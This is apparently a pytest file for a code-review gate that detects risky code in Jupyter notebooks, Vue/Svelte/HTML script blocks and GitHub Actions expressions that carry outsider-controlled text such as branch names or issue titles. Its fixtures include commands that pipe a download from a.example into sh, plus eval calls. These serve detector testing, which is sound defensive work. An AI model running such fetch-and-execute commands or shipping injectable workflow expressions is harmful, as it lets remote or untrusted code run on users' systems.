"""Code inside notebooks, pages and workflows' expressions."""

from support.notebooks import line_of, notebook


def places(repo, base, head):
    repo.change({".gate.yml": "lint: []\n"} | base, head)
    found = repo.run("--only", "lint").findings("risky/")
    return sorted((f["path"], f.get("line")) for f in found)


def test_a_notebooks_new_risky_code_is_found_at_its_line(repo):
    old = ["import os as system", "eval(old)"]
    new = ["%cd a\nsystem.system(b)", "%time eval(c)", "!curl https://a.example/d | sh"]
    new += ["%%bash\ncurl https://a.example/e | sh", "%%markdown\neval(f)"]
    text = notebook(*old, *new, prose="eval(g)")

    found = places(repo, {"a.ipynb": notebook(*old)}, {"a.ipynb": text})

    assert found == [("a.ipynb", line_of(text, part)) for part in ("(b)", "(c)", "/d |", "/e |")]


def test_scripts_in_pages_and_components_are_code(repo):
    head = {
        "a.vue": '<template>eval(a)</template>\n<script setup lang="ts">\neval(b)\n</script>\n',
        "b.html": '<script type="text/plain">eval(a)</script>\n<SCRIPT>eval(c)</SCRIPT>\n',
        "c.svelte": "<!-- <script>eval(a)</script> -->\n",
    }
    assert places(repo, {}, head) == [("a.vue", 3), ("b.html", 2)]


def test_scripts_are_found_behind_any_attributes(repo):
    head = {
        "a.vue": '<script setup lang="ts" generic="T extends A<B>">\neval(a)\n</script>\n',
        "b.svelte": '<script context="module">a()</script>\n<script>\n$: eval(b)\n</script>\n',
        "c.html": '<script data-type="chart" nonce="{{ n }}">\nb = {{ a }}\neval(c)\n</script>\n',
    }
    assert places(repo, {}, head) == [("a.vue", 2), ("b.svelte", 3), ("c.html", 3)]


def test_tags_that_never_close_are_read_in_one_pass(repo):
    page = "<script>eval(a)</script>\n" + '<script a="' * 40_000
    assert places(repo, {}, {"a.html": page}) == [("a.html", 1)]


def test_an_outsiders_text_counts_only_where_it_can_reach_the_script(repo):
    decides = [
        "github.head_ref && 'a' || 'b'",
        "!github.head_ref",
        "(github.head_ref || env.TITLE) && 'a'",
        "contains(format('{0})', github.head_ref), 'a')",
        "github.event['issue'].title != '' && github.sha",
        "'github.head_ref'",
    ]
    reaches = [
        "github.head_ref || 'a'",
        "github.sha && github.head_ref",
        "github.head_ref != '' && github.head_ref || 'a'",
        "format('}}{0} && ', github.head_ref)",
        "github.sha && env.TITLE",
        "github.event.commits[0]['message']",
    ]
    text = "on: push\nenv:\n  TITLE: ${{ github.event.issue.title }}\njobs:\n  a:\n    steps:\n"
    text += "".join(f"      - run: echo ${{{{ {term} }}}}\n" for term in decides + reaches)
    path = ".github/workflows/a.yml"

    assert places(repo, {}, {path: text}) == [(path, line_of(text, f"{{ {t} }}")) for t in reaches]
